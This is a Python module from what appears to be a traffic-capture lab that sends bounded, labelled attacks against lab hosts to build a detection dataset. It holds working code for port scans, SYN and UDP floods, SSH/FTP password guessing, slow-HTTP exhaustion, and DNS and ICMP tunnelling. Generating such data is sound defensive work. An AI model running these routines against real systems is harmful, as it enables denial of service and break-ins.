"""The attacks that are really sent. Each aims only at the lab's addresses and is bounded in count and time."""

import asyncio
import base64
import socket
from collections.abc import AsyncIterator, Awaitable, Callable
from contextlib import AsyncExitStack, suppress
from dataclasses import dataclass
from random import Random

import asyncssh
from scapy.layers.inet import ICMP, IP, TCP

from captures.lab.chance import paced
from captures.lab.clients import Client
from captures.lab.daemons import REPLIES, TUNNEL_ZONE
from captures.lab.internet import random_label
from captures.lab.lab import Lab
from captures.lab.network import LabError

GRACE_SECONDS = 30
IP_HEADER_SIZE = 20
COMMON_PORTS = [21, 22, 23, 25, 53, 80, 110, 135, 139, 143, 443, 445, 993, 1433, 3306, 3389, 5432, 5900, 8080, 8443]
GUESSED_USERS = ["root", "root", "admin", "user", "test", "oracle", "ubuntu"]


@dataclass(frozen=True)
class Attack:
    kind: str
    source: str
    targets: tuple[str, ...]
    port: int  # 0 where the attack has none, or many
    start: float  # seconds into the recording
    seconds: float
    count: int

    @property
    def target(self) -> str:
        return self.targets[0]

    def steps(self, rng: Random, jitter: float = 0.0) -> AsyncIterator[int]:
        return paced(self.count, self.seconds, rng, jitter)


async def launch(lab: Lab, attack: Attack, rng: Random) -> None:
    """Wait for the attack's start, carry it out in full and label it."""
    lab.require_own(attack.source, *attack.targets)
    await asyncio.sleep(attack.start)
    target = attack.target if len(attack.targets) == 1 else ""
    with lab.labels.episode(attack.kind, attack.source, target, is_attack=True) as episode:
        try:
            async with asyncio.timeout(attack.seconds + GRACE_SECONDS):
                await SENT_ATTACKS[attack.kind](Client(lab, attack.source), attack, rng)
        except OSError as error:
            raise LabError(f"the {attack.kind} did not finish: {error!r}") from error
        episode.count = attack.count


async def _nmap(client: Client, attack: Attack, *options: object) -> None:
    interface, rate = client.lab.hosts[attack.source].interface, attack.count / attack.seconds
    command = ["nmap", "-n", "-S", attack.source, "-e", interface, "--send-ip", "--disable-arp-ping"]
    await client.lab.run(attack.source, [*command, "--min-rate", rate, "--max-rate", rate, *options], *attack.targets)


async def _fast_scan(client: Client, attack: Attack, rng: Random) -> None:
    await _nmap(client, attack, "-Pn", "-sS", "--top-ports", attack.count)


async def _sweep(client: Client, attack: Attack, rng: Random) -> None:
    await _nmap(client, attack, *(["-Pn", "-sS", "-p", attack.port] if attack.port else ["-sn", "-PE"]))


async def _slow_scan(client: Client, attack: Attack, rng: Random) -> None:
    others = [port for port in range(1, 10_000) if port not in COMMON_PORTS]
    ports = rng.sample((COMMON_PORTS + rng.sample(others, attack.count))[: attack.count], attack.count)
    async for step in attack.steps(rng, jitter=0.2):
        await client.knock(attack.target, ports[step])


async def _syn_flood(client: Client, attack: Attack, rng: Random) -> None:
    # The IP layer is there only for the checksum. The ports stay below those that ordinary connections use.
    addressing, first_port = IP(src=attack.source, dst=attack.target), rng.randint(1024, 20_000)
    with await client.raw(attack.target, socket.IPPROTO_TCP) as connection:
        async for step in attack.steps(rng):
            syn = TCP(sport=first_port + step, dport=attack.port, seq=rng.getrandbits(32), window=512)
            connection.send(bytes(addressing / syn)[IP_HEADER_SIZE:])


async def _udp_flood(client: Client, attack: Attack, rng: Random) -> None:
    payload = rng.randbytes(rng.choice([64, 512, 1024, 1400]))
    # Unconnected, or the victim's "port unreachable" would fail every other send.
    with client.lab.bound_socket(attack.source, kind=socket.SOCK_DGRAM) as sender:
        async for _ in attack.steps(rng):
            address = attack.target, attack.port or rng.randint(1024, 65535)
            await asyncio.get_running_loop().sock_sendto(sender, payload, address)


async def _guess(attack: Attack, rng: Random, log_in: Callable[[str, list[str], str], Awaitable[object]]) -> None:
    passwords = [random_label(rng, rng.randint(4, 12)) for _ in range(attack.count)]
    per_connection = rng.choice([1, 1, 2, 3])
    batches = [passwords[first : first + per_connection] for first in range(0, attack.count, per_connection)]

    async def attempt(batch: list[str], user: str) -> None:
        with suppress(asyncssh.PermissionDenied):
            await log_in(attack.target, batch, user)

    async with asyncio.TaskGroup() as tasks:
        async for step in paced(len(batches), attack.seconds, rng, jitter=0.5):
            tasks.create_task(attempt(batches[step], rng.choice(GUESSED_USERS)))


async def _slow_http(client: Client, attack: Attack, rng: Random) -> None:
    ramp_seconds = attack.seconds / 12
    rounds = max(2, round(attack.seconds / rng.uniform(10, 15)))
    async with AsyncExitStack() as stack:
        held = []
        async for _ in paced(attack.count, ramp_seconds, rng):
            held.append(web := await stack.enter_async_context(client.web(attack.target, attack.port)))
            web.writer.write(web.head("GET", f"/?{rng.randint(0, 2000)}", "Accept-Language: en"))
        async for _ in paced(rounds, attack.seconds - ramp_seconds, rng):
            for web in held:
                web.writer.write(f"X-a: {rng.randint(1, 5000)}\r\n".encode())


async def _dns_tunnel(client: Client, attack: Attack, rng: Random) -> None:
    label_count = rng.randint(1, 3)
    async for step in attack.steps(rng, jitter=1):
        labels = [base64.b32encode(rng.randbytes(rng.randint(25, 38))).decode().strip("=") for _ in range(label_count)]
        await client.look_up(f"{'.'.join(labels).lower()}.{step:x}.{TUNNEL_ZONE}", ["A"])


async def _icmp_tunnel(client: Client, attack: Attack, rng: Random) -> None:
    identifier = rng.getrandbits(16)
    with await client.raw(attack.target, socket.IPPROTO_ICMP) as connection:
        async for step in attack.steps(rng, jitter=1):
            connection.send(bytes(ICMP(id=identifier, seq=step) / rng.randbytes(rng.randint(200, 1400))))


async def _bulk_upload(client: Client, attack: Attack, rng: Random) -> None:
    async with client.web(attack.target, attack.port) as web:
        await web.put(attack.count, attack.seconds, rng)


async def _beacon(client: Client, attack: Attack, rng: Random) -> None:
    path, cookie_size = rng.choice(sorted(REPLIES, key=REPLIES.__getitem__)[:40]), rng.randint(60, 300)
    async for _ in attack.steps(rng, jitter=0.2):
        async with client.web(attack.target, attack.port) as web:
            await web.get(path, cookie_size)


SENT_ATTACKS: dict[str, Callable[[Client, Attack, Random], Awaitable[None]]] = {
    "fast-scan": _fast_scan,
    "slow-scan": _slow_scan,
    "sweep": _sweep,
    "syn-flood": _syn_flood,
    "udp-flood": _udp_flood,
    "ssh-guessing": lambda client, attack, rng: _guess(attack, rng, client.ssh),
    "ftp-guessing": lambda client, attack, rng: _guess(attack, rng, client.ftp),
    "slow-http": _slow_http,
    "dns-tunnel": _dns_tunnel,
    "icmp-tunnel": _icmp_tunnel,
    "bulk-upload": _bulk_upload,
    "beacon": _beacon,
}
